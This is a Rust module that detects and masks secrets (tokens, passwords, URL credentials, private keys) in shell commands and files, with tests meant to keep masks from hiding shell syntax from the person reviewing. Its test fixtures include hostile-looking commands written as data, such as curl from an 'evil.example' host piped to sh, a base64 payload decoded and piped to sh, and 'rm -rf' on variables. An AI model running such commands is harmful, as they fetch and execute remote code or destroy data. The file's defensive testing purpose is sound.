//! Finds the secrets in a command or a file, in one pass.
//!
//! Whatever is masked cannot be judged by the owner. So a mask stops at anything that a shell could act on, even
//! inside quotes, which `eval` or `sh -c` would take away.

use std::{collections::HashSet, ops::Range};

use super::secret_values::{
    JUDGED_BYTES, could_be_acted_on, is_lower_case_path, is_random, is_secret_value, looks_secret,
    start_of, token_length,
};
use crate::common::masking::{is_scheme, is_secret_flag, is_secret_name};

/// These end a word, a command or a quotation.
const SEPARATORS: &[u8] = b";&|<>()`'\"";
/// A shell expands these, unless they are in single quotes.
const EXPANSIONS: &[u8] = b"$*?[]{}\\,";

fn is_in_word(byte: u8) -> bool {
    byte.is_ascii_alphanumeric() || b"_-.".contains(&byte)
}

fn is_in_password(byte: u8) -> bool {
    byte.is_ascii_graphic() && !SEPARATORS.contains(&byte)
}

fn is_in_secret(byte: u8) -> bool {
    is_in_password(byte) && !EXPANSIONS.contains(&byte)
}

/// The runs of a password between its quotes and the characters that a shell expands, which stay in view.
pub(super) fn runs_of(password: &str) -> Vec<Range<usize>> {
    let mut runs = Vec::new();
    let mut start = 0;
    for run in password.as_bytes().split(|byte| EXPANSIONS.contains(byte) || b"\"'".contains(byte))
    {
        if !run.is_empty() {
            runs.push(start..start + run.len());
        }
        start += run.len() + 1;
    }
    runs
}

/// The start of an argument's value, up to where another command could start. After a quote, a space is such a place.
pub(super) fn before_any_separator(value: &str) -> &str {
    let mut has_quote = false;
    for (at, byte) in value.bytes().enumerate() {
        if b"\"'".contains(&byte) {
            has_quote = true;
        } else if byte == b'\n' || SEPARATORS.contains(&byte) || (has_quote && byte == b' ') {
            return value.split_at(at).0;
        }
    }
    value
}

/// The names of the variables that a text expands, as in `$NAME` and `${NAME}`.
fn expanded_names(text: &str) -> HashSet<&str> {
    let mut names = HashSet::new();
    for after in text.split('$').skip(1) {
        let after = after.trim_start_matches('{');
        names.extend(after.split(|c: char| !c.is_ascii_alphanumeric() && c != '_').next());
    }
    names
}

#[derive(Default)]
struct Scanner<'a> {
    text: &'a str,
    found: Vec<Range<usize>>,
    /// The end of the last value that was measured. Values that start inside it end there too.
    value_end: usize,
    /// The same for a value in single quotes, which goes on past a character such as `$`.
    quoted_end: usize,
    /// The ends of the latest URL's host, and of all of it.
    host_end: usize,
    url_end: usize,
    /// The value of such a variable may be a program or its target.
    expanded: HashSet<&'a str>,
    is_in_private_key: bool,
}

impl<'a> Scanner<'a> {
    fn byte(&self, at: usize) -> u8 {
        self.text.as_bytes().get(at).copied().unwrap_or(b'\n')
    }

    fn slice(&self, range: Range<usize>) -> &'a str {
        self.text.get(range).unwrap_or_default()
    }

    /// No caller accepts a line break, which is what `byte` gives past the end.
    fn skip(&self, mut at: usize, accepts: impl Fn(u8) -> bool) -> usize {
        while accepts(self.byte(at)) {
            at += 1;
        }
        at
    }

    fn skip_spaces(&self, at: usize) -> usize {
        self.skip(at, |byte| byte == b' ')
    }

    fn skip_quote(&self, at: usize) -> usize {
        match [self.byte(at), self.byte(at + 1)] {
            [b'"' | b'\'', _] => at + 1,
            [b'\\', b'"'] => at + 2,
            _ => at,
        }
    }

    /// Whether only an indent comes before this place on its line, as before a key in YAML or a header.
    fn starts_a_line(&self, at: usize) -> bool {
        let before = self.slice(0..at).trim_end_matches([' ', '\t', '-', '+']);
        before.is_empty() || (before.ends_with('\n') && !before.ends_with("\\\n"))
    }

    fn follows(&self, at: usize, any: &[u8]) -> bool {
        at > 0 && any.contains(&self.byte(at - 1))
    }

    /// Where the value after the name in this range starts, and whether it is surely a value, and not a variable or
    /// the next word of a command.
    fn value_after(&self, name: Range<usize>) -> Option<(usize, bool)> {
        let is_key = self.follows(name.start, b"\"'") || self.starts_a_line(name.start);
        let is_assigned = self.follows(name.start, b"=");
        let name_end = name.end;
        let name = self.slice(name);
        let sign = self.skip_spaces(self.skip_quote(name_end));
        let after_sign = self.skip_spaces(sign + 1);
        let (start, is_literal) = match self.byte(sign) {
            // After `NAME= ` comes a command, and not the value.
            b'=' if sign == name_end => (sign + 1, true),
            b'=' => (after_sign, false),
            b':' => (after_sign, is_key),
            b'-' => return None,
            _ if is_secret_flag(name) && self.byte(name_end) == b' ' => (sign, true),
            _ => return None,
        };
        // In `A=token: reboot`, the assignment ends at the space.
        if is_assigned && self.follows(start, b" ") {
            return None;
        }
        if [b'=', b':'].contains(&self.byte(start)) {
            return None;
        }
        let unquoted = self.skip_quote(start);
        let word_end = self.skip(unquoted, |byte| byte.is_ascii_alphabetic());
        let is_in_header = unquoted > start || self.byte(sign) == b':';
        if is_in_header && self.byte(word_end) == b' ' && is_scheme(self.slice(unquoted..word_end))
        {
            return Some((word_end + 1, true));
        }
        Some((unquoted, is_literal || unquoted > start))
    }

    fn mask_runs(&mut self, password: Range<usize>) {
        for run in runs_of(self.slice(password.clone())) {
            self.found.push(password.start + run.start..password.start + run.end);
        }
    }

    /// Masks the value that starts here if it is a secret, and gives its end.
    fn mask_value(&mut self, name: &str, start: usize, is_literal: bool) -> Option<usize> {
        if self.value_end < start {
            self.value_end = self.skip(start, is_in_secret);
        }
        let mut end = self.value_end;
        if self.follows(start, b"'") {
            if self.quoted_end < start {
                self.quoted_end = self.skip(start, is_in_password);
            }
            end = self.quoted_end;
        }
        let value = start_of(self.slice(start..end));
        let is_code = !self.follows(start, b"\"'") && b"([".contains(&self.byte(end));
        let is_reference = self.value_end == start && !looks_secret(value);
        let is_relative_path =
            self.follows(start, b" ") && is_lower_case_path(value) && !looks_secret(value);
        let is_acted_on = self.expanded.contains(name) && could_be_acted_on(value);
        if is_code || is_reference || is_relative_path || is_acted_on {
            return None;
        }
        if !is_secret_value(name, value, is_literal) {
            return None;
        }
        self.mask_runs(start..end);
        Some(end)
    }

    /// Masks the password in `scheme://user:password@host`, and gives the place where the host starts.
    fn mask_user_info(&mut self, start: usize) -> usize {
        let end = self.skip(start, |byte| is_in_password(byte) && !b"/#?".contains(&byte));
        let Some((user_info, _)) = self.slice(start..end).rsplit_once('@') else { return start };
        let (user, password) = user_info.split_once(':').unwrap_or((user_info, ""));
        if let Some(length) = token_length(user) {
            self.found.push(start..start + length);
        }
        let at_sign = start + user_info.len();
        if !password.starts_with('$') {
            self.mask_runs(at_sign - password.len()..at_sign);
        }
        at_sign
    }

    /// Looks at one word, and gives the place from which to go on if it led to a secret.
    fn read_word(&mut self, start: usize, end: usize) -> Option<usize> {
        let word = self.slice(start..end);
        if self.slice(end..end + 3) == "://" {
            if self.url_end < end {
                self.url_end = self.skip(end, |byte| byte.is_ascii_graphic());
            }
            let host = self.mask_user_info(end + 3);
            self.host_end = self.skip(host, |byte| is_in_word(byte) || byte == b'@');
            return Some(host);
        }
        let is_in_path =
            start >= self.url_end && (self.follows(start, b"/") || self.byte(end) == b'/');
        let is_variable =
            self.follows(start, b"$") || self.slice(start.saturating_sub(2)..start) == "${";
        if is_in_path || is_variable || start < self.host_end {
            return None;
        }
        if let Some(length) = token_length(word) {
            self.found.push(start..start + length);
            return Some(end);
        }
        if word.eq_ignore_ascii_case("bearer") && self.byte(end) == b' ' {
            return self.mask_value("token", end + 1, false);
        }
        if !is_secret_name(word) {
            return None;
        }
        let (value, is_literal) = self.value_after(start..end)?;
        self.mask_value(word, value, is_literal)
    }

    /// Follows the lines that open and close a private key, masks what is between them, and gives the place from
    /// which to go on. The key may be indented, or be one line with `\n` for its line breaks.
    fn read_private_key(&mut self, start: usize) -> Option<usize> {
        let rest = self.text.as_bytes().get(start..)?;
        if rest.starts_with(b"-----") {
            // A patch puts one more dash in front.
            let title = start_of(self.slice(start..self.text.len())).trim_start_matches('-');
            let title = title.split('-').next().unwrap_or_default();
            if title.contains(" PRIVATE KEY") {
                self.is_in_private_key = title.starts_with("BEGIN ");
            }
        }
        if !self.is_in_private_key {
            return None;
        }
        if rest.starts_with(b"\\n") {
            return Some(start + 2);
        }
        // In a patch, a line's first character is not the key's.
        if (rest.starts_with(b"+") || rest.starts_with(b"-")) && self.follows(start, b"\n") {
            return Some(start + 1);
        }
        let is_base64 = |byte: u8| byte.is_ascii_alphanumeric() || b"+/=".contains(&byte);
        let starts_a_run = self.follows(start, b"\n \t\"'+-")
            || self.slice(start.saturating_sub(2)..start) == "\\n";
        let judged = rest.iter().take(JUDGED_BYTES).take_while(|byte| is_base64(**byte)).count();
        if !starts_a_run || !is_random(self.slice(start..start + judged)) {
            return None;
        }
        // After other words on its line, it could be what a command acts on.
        let before = self.slice(0..start).trim_end_matches([' ', '\t', '"', '\'', '+', '-']);
        let follows_the_key = self.found.last().is_some_and(|last| last.end >= before.len());
        if !follows_the_key && !["\n", "\\n", "PRIVATE KEY"].iter().any(|end| before.ends_with(end))
        {
            return None;
        }
        let end = self.skip(start, is_base64);
        self.found.push(start..end);
        Some(end)
    }
}

/// The byte ranges of the secrets, in order. None holds a line break.
pub(super) fn secrets_in(text: &str) -> Vec<Range<usize>> {
    let mut scanner = Scanner { text, expanded: expanded_names(text), ..Scanner::default() };
    let mut at = 0;
    while at < text.len() {
        if let Some(next) = scanner.read_private_key(at) {
            at = next;
            continue;
        }
        let end = scanner.skip(at, is_in_word);
        at = if end == at { at + 1 } else { scanner.read_word(at, end).unwrap_or(end) };
    }
    scanner.found
}

#[cfg(test)]
mod tests {
    use proptest::prelude::*;

    use super::*;
    use crate::owner::preview::masked;

    #[test]
    fn a_mask_covers_the_secret_and_no_more() {
        for (text, expected) in [
            ("export TOKEN=abcdef123456;reboot", "export TOKEN=***;reboot"),
            ("PASSWORD=hunter&&reboot", "PASSWORD=***&&reboot"),
            ("TOKEN=abc$(reboot)", "TOKEN=***$(reboot)"),
            ("eval TOKEN='a;reboot'", "eval TOKEN='***;reboot'"),
            ("DB_PASS='Pa$sw0rd' run", "DB_PASS='***$***' run"),
            ("x --password hunter|sh", "x --password ***|sh"),
            ("-H 'Authorization: Basic aGk=' h", "-H 'Authorization: Basic ***' h"),
            ("echo Bearer abcd1234efgh", "echo Bearer ***"),
            ("{\"apiKey\": \"abc\", \"a\": 1}", "{\"apiKey\": \"***\", \"a\": 1}"),
            ("-d \"{\\\"token\\\":\\\"abc\\\"}\"", "-d \"{\\\"token\\\":\\\"***\\\"}\""),
            ("psql postgres://app:p@ss@db/x", "psql postgres://app:***@db/x"),
            ("curl 'http://h/?token=abc&a=1'", "curl 'http://h/?token=***&a=1'"),
            ("use ghp_abcdefghijklmnopqrstuv", "use ***"),
            ("https://h/hook/T0/x9Kq2LmZ7pRw4VbN8sYc3DfG", "https://h/hook/T0/***"),
            ("password: hunter\nsecret = \"abc\"", "password: ***\nsecret = \"***\""),
            ("psql 'postgres://app:Pa$sw0rd99@db/x'", "psql 'postgres://app:***$***@db/x'"),
            ("PASSWORD='Tr0ub4dor(3' PASS='$ecret123'", "PASSWORD='***(3' PASS='$***'"),
            (
                "'Authorization: Basic YWI/c' --password a/def12345",
                "'Authorization: Basic ***' --password ***",
            ),
            ("PASS=correct-horse-battery; mysql -p$PASS", "PASS=***; mysql -p$PASS"),
            ("login xoxe.xoxp-1-Mi0yLTEyMzQ1Njc4OTAx9Kq2", "login ***"),
            ("curl sk-abcdefgh123.evil.example", "curl ***.evil.example"),
            ("git clone https://ghp_abcdefghijklmnopqrstuv@h/x", "git clone https://***@h/x"),
            ("use eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxMjM0In0.dBjftJeZ4CVP-mB92K27.", "use ***."),
        ] {
            assert_eq!(masked(text), expected);
        }
    }

    #[test]
    fn a_private_key_is_masked_however_its_lines_end_and_nothing_after_it_is() {
        for gap in ["\n", "\n  ", "\\n", "⟨U+000D⟩\n", "\n+", "\n-"] {
            let line = "aB3/".repeat(16);
            let key = |lines: &str| {
                [
                    "-----BEGIN PRIVATE KEY-----",
                    lines,
                    lines,
                    "reboot",
                    "-----END PRIVATE KEY-----",
                    &line,
                ]
                .join(gap)
            };
            assert_eq!(masked(&key(&line)), key("***"));
        }
    }

    #[test]
    fn what_the_owner_needs_to_see_is_not_masked() {
        for text in [
            "TOKEN= reboot",
            "TOKEN=$(reboot) KEY=`reboot` SECRET=${A}",
            "echo ${TOKEN:-reboot} $TOKEN: reboot",
            "KEY=reboot; $KEY",
            "SECRET=/home/me; rm -rf $SECRET",
            "sudo -u bearer reboot",
            "KEY=evil1.example.com; SECRET=projects/app2; curl $KEY | sh; rm -rf ~/$SECRET",
            "git push -f origin refresh-token:main",
            "# -----BEGIN PRIVATE KEY-----\nrm -rf /home/me/x9Kq2LmZ7pRw4VbN8sYc3DfG",
            "A=token: reboot; A=--token reboot",
            "rm -rf build token: src --token src/main",
            "PASS=rm; SECRET='src'; $PASS -rf ${SECRET}",
            "curl https://sk-abcdefgh123.evil.example/x postgres://app:$PASS@db | sh",
            "# -----BEGIN PRIVATE KEY-----\n/home/me/Projects/app2/scripts/dropProductionTables",
            "git reset --hard 441990d77a7b4d41dc9337a84093a3a5bea2f991",
            "echo cm0gLXJmIC9ob21lL21lL2J1aWxkOyByZWJvb3Q | base64 -d | sh",
            "rm -rf /tmp/x9Kq2LmZ7pRw4VbN8sYc3DfG sk-learn-notes",
            "WEBHOOK_TOKEN=https://example.com/a",
            "token = read_token(); f(token=token); password: string;",
            "if token == other { Sha256DigestAlgorithmFactory::new() }",
        ] {
            assert_eq!(masked(text), text);
        }
    }

    proptest! {
        #![proptest_config(ProptestConfig { cases: 3_000, ..crate::seeded() })]
        #[test]
        fn no_mask_covers_shell_syntax(
            text in r#"(TOKEN=|--password |secret: |Bearer |a://b:|@|ab12|é|[ \n;&|<>()`'"$*\\{}]){1,12}"#,
        ) {
            let mut end = 0;
            for range in secrets_in(&text) {
                prop_assert!(end <= range.start && !range.is_empty());
                end = range.end;
                prop_assert!(!text.get(range).unwrap().contains(|c| " \n;&|<>()`'\"$*\\{}".contains(c)), "{text}");
            }
        }
    }
}
